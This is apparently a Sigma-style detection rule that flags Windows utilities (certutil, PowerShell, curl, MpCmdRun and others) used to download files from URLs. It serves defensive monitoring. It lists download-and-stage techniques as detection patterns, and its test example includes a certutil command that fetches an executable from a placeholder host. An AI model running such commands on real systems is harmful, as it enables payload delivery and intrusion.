title: File downloaded with a built-in utility
id: dd8543d7-f05a-4f6f-80ec-8db25c4ba647
status: experimental
description: A signed Windows program that is not a browser is given a URL to fetch.
author: Probative
tags:
  - attack.command-and-control
  - attack.t1105
logsource:
  product: windows
  category: process_creation
detection:
  url:
    CommandLine|contains:
      - http://
      - https://
      - ftp://
  certutil:
    Image|endswith: '\certutil.exe'
    CommandLine|contains:
      - urlcache
      - verifyctl
  other:
    Image|endswith:
      - '\desktopimgdownldr.exe'
      - '\MpCmdRun.exe'
      - '\certreq.exe'
      - '\esentutl.exe'
  powershell:
    Image|endswith:
      - '\powershell.exe'
      - '\pwsh.exe'
      - '\cmd.exe'
    CommandLine|contains:
      - DownloadFile
      - '-OutFile'
      - Start-BitsTransfer
  curl:
    Image|endswith:
      - '\curl.exe'
      - '\wget.exe'
    CommandLine|contains:
      - '.exe -o'
      - '.dll'
      - '.ps1'
      - '.bat'
      - '\Users\Public\'
      - '\AppData\Local\Temp\'
      - '\Windows\Temp\'
      - '\PerfLogs\'
      - '\$Recycle.Bin\'
      - '\Windows\Tasks\'
      - '\Windows\Debug\'
      - ':\Temp\'
      - ':\Tmp\'
    CommandLine|re|i: '\s(-o|--output)\s'
  condition: url and (certutil or other or powershell or curl)
falsepositives:
  - Installation scripts
level: medium
narrative: '{User} ran a download command: {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: certutil -urlcache -f http://a.example/a a.exe
      Image: 'C:\Windows\System32\certutil.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: certutil -verify a.cer
      Image: 'C:\Windows\System32\certutil.exe'
